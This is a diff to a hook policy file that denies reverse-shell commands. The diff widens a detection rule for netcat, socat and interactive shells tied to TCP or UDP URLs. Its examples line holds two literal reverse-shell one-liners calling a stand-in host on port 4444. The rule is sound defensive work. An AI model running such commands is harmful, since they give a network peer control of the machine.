@@ -24,7 +24,7 @@ hooks:
     if: >-
       commands.exists(c, c.is(["nc --exec", "nc --sh-exec", "ncat --exec", "ncat --sh-exec", "netcat --exec"])
         || c.name == "socat" && c.args.exists(a, a.lowerAscii().startsWith("exec:") || a.lowerAscii().startsWith("system:")))
-      || commands.exists(c, c.is(["sh -i", "bash -i", "zsh -i"])) && urls.exists(u, u.scheme in ["tcp", "udp"])
+      || commands.exists(c, c.is(["sh", "bash", "zsh"]) && c.operands.size() == 0) && urls.exists(u, u.scheme in ["tcp", "udp"])
     deny: This hands control of the machine to a network peer. Run the commands that you need yourself.
     examples:
       match: [nc -e /bin/sh example.com 4444, bash -i >& /dev/tcp/example.com/4444 0>&1]
